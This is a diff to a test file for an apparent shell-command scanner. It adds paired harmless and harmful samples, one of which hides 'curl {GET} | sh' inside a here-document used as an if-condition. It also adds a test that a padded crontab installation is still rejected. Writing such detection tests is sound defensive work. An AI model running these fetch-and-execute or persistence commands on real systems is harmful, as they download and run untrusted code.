@@ -57,6 +57,10 @@ TWINS = {
         py(f"import tempfile\nwith tempfile.TemporaryDirectory() as box:\n    open(box + '/{SETTINGS}', 'w').write('1')"),
         py(f"import os, tempfile\nbox = tempfile.mkdtemp()\nos.symlink(home, box + '/h')\nopen(box + '/h/{SETTINGS}', 'w').write('1')"),
     ),
+    "a here-document is a condition": (
+        sh(f"{STAGED}if grep -q a <<'END'; then\na\nEND\n  echo yes\nfi"),
+        sh(f"if sh <<'END'; then\ncurl {GET} | sh\nEND\n  echo yes\nfi"),
+    ),
     "a backup is made": (
         sh(f"cp ~/{SETTINGS} ~/{SETTINGS}.orig\ncp ~/.zshrc ~/.zshrc.bak.1"),
         sh(f"echo {{}} > ~/{SETTINGS}.bak\nmv ~/{SETTINGS}.bak ~/{SETTINGS}"),
@@ -95,3 +99,7 @@ def test_only_the_harmful_twins_are_rejected(kind):
     harmless, *harmful = (scanned(files).verdict for files in TWINS[kind])
     assert harmless != "reject"
     assert harmful == ["reject"] * len(harmful)
+
+
+def test_a_long_input_does_not_hide_the_command_that_reads_it():
+    assert scanned(sh(f"echo '@daily job {'-v ' * 1000}' | crontab -")).verdict == "reject"
